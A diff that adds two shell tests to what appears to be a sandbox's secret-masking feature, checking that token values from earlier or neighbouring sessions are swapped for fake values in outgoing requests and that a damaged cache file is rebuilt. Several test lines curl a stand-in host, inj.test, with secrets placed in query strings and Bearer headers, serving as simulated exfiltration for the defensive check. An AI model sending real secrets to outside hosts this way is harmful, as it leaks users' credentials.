@@ -51,6 +51,39 @@ setup() {
     assert_equal "$(TOKEN=first-$SECRET S 'echo $TOKEN')" "$(ask token)"
 }
 
+@test "a value that an earlier session or one beside it held is kept out of responses" {
+    local fetch="curl -s https://inj.test/headers?{variable,file,beside}-$SECRET | grep GET"
+    masks "\"envVars\": [$(variable TOKEN)], \"files\": [$(file "$HOME/token")]"
+    echo "file-$SECRET" >"$HOME/token"
+    TOKEN=variable-$SECRET run S "$fetch"
+    assert_output_has "beside-$SECRET"
+    end_sessions
+    rm "$HOME/token"
+    run S "$fetch"
+    assert_equal "$(grep -c fake_value_ <<<"$output")" 2
+
+    TOKEN=new-$SECRET agent_start S TOKEN
+    assert_has "$(echoed "beside-$SECRET")" "?beside-$SECRET "
+    make_repo "$HOME/other"
+    (cd "$HOME/other" && TOKEN=beside-$SECRET S "$SEND https://inj.test/private/")
+    assert_has "$(echoed "beside-$SECRET")" "200 GET /headers?$(ask token) "
+    sends "new-$SECRET"
+    assert_exists "/tmp/sbxsh-$UID"/earlier-*
+    not grep -rs "$SECRET" "/tmp/sbxsh-$UID" /dev/shm
+}
+
+@test "a damaged file of earlier values stops no command, and is written anew" {
+    masks "\"envVars\": [$(variable TOKEN)]"
+    TOKEN=lost-$SECRET S "$SEND https://inj.test/private/"
+    end_sessions
+    head -c 100 /dev/urandom | tee "/tmp/sbxsh-$UID"/earlier-* >/dev/null
+    TOKEN=$SECRET S "$SEND https://inj.test/private/"
+    assert_heard inj.test "login=Bearer $SECRET"
+    end_sessions
+    run S "curl -s https://inj.test/headers?$SECRET | grep GET"
+    assert_output_has "GET /headers?fake_value_"
+}
+
 @test "a mask that appears in a running session works from the next command" {
     echo '{"sandbox": {"network": {"allowedDomains": ["inj.test"]}}}' >"$OUTSIDE/settings.json"
     SETTINGS=$OUTSIDE/settings.json
